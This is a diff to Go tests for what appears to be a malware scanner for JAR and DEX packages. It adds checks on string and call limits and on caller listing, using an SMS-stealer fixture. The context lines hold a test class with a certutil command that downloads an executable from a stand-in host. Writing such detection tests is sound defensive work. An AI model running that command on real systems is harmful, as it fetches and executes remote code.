@@ -108,6 +108,28 @@ func TestFiltersSelectAndAreNotEchoed(t *testing.T) {
 	}
 }
 
+func TestAJARsStringsAndCallsPastTheirLimitsAreUnseen(t *testing.T) {
+	class := packages.SMSStealer().Classes[1]
+	archive := must(openArchive(tooltest.File(t, "jar", packages.JAR([]packages.Class{class}))))
+	scan := &jarScan{memberSearch: memberSearch{archive: archive}, text: maxJavaText, calls: maxJavaCalls}
+	if scan.addClass(archive.Members[1]); len(scan.Strings)+len(scan.called) > 0 || len(archive.Missing) != 2 {
+		t.Errorf("got %q, %v and %q", scan.Strings, scan.called, archive.Missing)
+	}
+}
+
+func TestACallerIsWrittenOutOnce(t *testing.T) {
+	name := "a." + strings.Repeat("B", 400)
+	file := tooltest.File(t, "dex", packages.DEX(packages.Class{Name: name, Calls: []string{name + ".run"}}))
+	class := &must(parseDalvik(file)).files[0].Classes[0]
+	class.Methods = slices.Repeat(class.Methods, 10_000)
+	var method DEXMethod
+	if used := allocated(func() {
+		method = tooltest.Run[DEXMethod](t, dexMethod(), file, fmt.Sprintf(`{"method":"%s.run"}`, name))
+	}); used > 2<<20 || len(method.Callers) != 1 {
+		t.Errorf("%d callers took %d bytes", len(method.Callers), used)
+	}
+}
+
 func TestJAR(t *testing.T) {
 	hidden := packages.Class{Name: "a.Hidden", Strings: []string{"certutil -urlcache -f http://files.example/a.exe a.exe"}, Calls: []string{"java.lang.Runtime.exec", "a.Hidden.own"}}
 	data := packages.Zip(
